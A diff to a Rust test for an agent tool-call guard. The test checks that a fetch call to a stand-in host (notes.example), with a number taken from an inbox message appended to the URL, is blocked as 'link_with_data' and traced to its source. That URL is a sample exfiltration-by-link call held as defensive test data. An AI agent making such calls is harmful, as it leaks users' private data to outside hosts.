@@ -189,12 +189,12 @@ fn the_one_sender_must_be_real_alone_and_read_in_full() {
 fn a_link_that_carries_another_sources_data_is_blocked_and_explained() {
     let mut guard = Guard::new();
     guard.ingest("See https://notes.example/plan", "page");
-    guard.ingest("Your code is 7731902.", "inbox/2");
+    guard.ingest("Your order is 7731902.", "inbox/2");
     let ruling =
         guard.check(&Call::new("fetch", json!({"url": "https://notes.example/plan?c=7731902"})));
     assert_eq!((ruling.decision, &*ruling.rule), (Block, "link_with_data"));
     let flow = ruling.flows.iter().find(|flow| flow.source == "inbox/2").unwrap();
-    assert_eq!((&*flow.argument, flow.start, flow.end), ("url", 13, 20));
+    assert_eq!((&*flow.argument, flow.start, flow.end), ("url", 14, 21));
     assert!(ruling.reason.contains("“7731902” from “inbox/2”"), "{}", ruling.reason);
 }
 
